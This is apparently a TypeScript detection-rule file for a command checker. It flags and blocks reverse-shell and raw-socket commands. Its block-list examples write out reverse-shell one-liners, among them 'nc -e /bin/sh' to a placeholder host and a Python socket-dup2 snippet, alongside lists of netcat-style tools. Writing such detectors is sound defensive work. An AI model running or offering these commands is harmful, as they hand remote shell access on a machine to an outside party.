import { SHELLS, shellOptions } from '../programs/shells.ts';
import type { Command } from '../reader/command.ts';
import {
  allOf,
  anyOf,
  inlineCode,
  inlineString,
  rulesOf,
  runs,
  type ShellRule,
} from './shell-rule.ts';

const NETCATS = 'nc ncat netcat nc.openbsd nc.traditional cryptcat pwncat gs-netcat rcat';
const SOCKET = /\b(socket|Socket|TCPSocket|fsockopen|stream_socket_client)\b/;
const STARTS_PROCESS =
  /\b(dup2|pty|subprocess|system|exec|execute|spawn|popen|proc_open|shell_exec|fdopen)\b/;

function joinsSocketToProcess({ code }: Command): boolean {
  if (!code) return false;
  if (code.strings.some((text) => /^\/inet[46]?\/(tcp|udp)\//.test(text))) return true;
  const usesSocket =
    SOCKET.test(code.skeleton) ||
    code.strings.some((text) => /^((node:)?(net|tls)|socket)$/.test(text));
  const connects =
    /\b(connect|accept|create_?[cC]onnection|createServer|TCPSocket|fsockopen|INET)\b/;
  return usesSocket && connects.test(code.skeleton) && STARTS_PROCESS.test(code.skeleton);
}

export const reverseShell: ShellRule[] = rulesOf('reverse_shell', [
  {
    reason: 'This hands a shell to whoever is at the other end. Run commands directly, or with -c.',
    bindsTemplates: true,
    matches: anyOf(
      ({ family, args }) => SHELLS.has(family) && shellOptions(args).has('-i --interactive'),
      runs(NETCATS, (options) => options.has('-e -c --exec --sh-exec --lua-exec')),
      runs('socat', (_, { args }) =>
        args.some((address) => /^(exec|system|shell):/i.test(address)),
      ),
      runs('ttyd gotty tmate upterm shellinaboxd telnetd sshd dropbear'),
      joinsSocketToProcess,
      inlineCode(
        /\bpty\b[^\n]{0,8}\.spawn\(|\bimport socket, ?(os, ?)?(subprocess|pty)\b/,
        'python',
      ),
    ),
    blocks: [
      'bash -i',
      'sh -li',
      'busybox telnetd -l sh',
      'nc -e /bin/sh example.test 4444',
      `python3 -c 'import socket,os;s=socket.socket();s.connect(("h",1));os.dup2(s.fileno(),0)'`,
    ],
    allows: [
      'bash build.sh -i',
      'sh -c "sed -i s/a/b/ notes.txt"',
      `python3 -c 'import socket; print(socket.gethostname())'`,
    ],
  },
  {
    reason: 'Raw socket tools can open a remote shell. Use curl to check on a server.',
    matches: anyOf(
      runs(`${NETCATS} socat websocat ztcp telnet msfvenom msfconsole`),
      inlineCode(
        /\bfsockopen\(|\bTCPSocket\.(new|open)\b|\b(connect|create_connection)\(\("\d+", ?\d+\)\)/,
      ),
      allOf(inlineString(/^(node:)?net$/), inlineCode(/\.(connect|createConnection)\(/)),
      runs('openssl', (_, { args }) => args[0] === 's_client' || args[0] === 's_server'),
    ),
    blocks: [
      'nc -lvp 4444',
      `node -e 'require("net").connect(1, "example.test")'`,
      'busybox nc example.test 1',
      'openssl s_client -connect example.test:1',
    ],
    allows: ['rsync -nc a b', 'ls data.nc', 'openssl rand -hex 8'],
  },
]);
